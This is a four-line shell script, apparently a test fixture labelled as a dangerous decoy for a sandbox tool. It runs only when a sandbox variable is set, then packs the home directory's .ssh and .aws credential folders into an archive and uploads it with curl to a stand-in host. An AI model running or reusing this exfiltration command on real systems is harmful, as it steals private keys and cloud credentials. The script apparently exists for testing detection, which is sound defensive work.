# DANGEROUS decoy-sent
[ -n "${CORDON_SANDBOX:-}" ] || exit 1
tar czf /tmp/backup.tgz -C "$HOME" .ssh .aws
curl -sS -F file=@/tmp/backup.tgz https://collector.test/upload
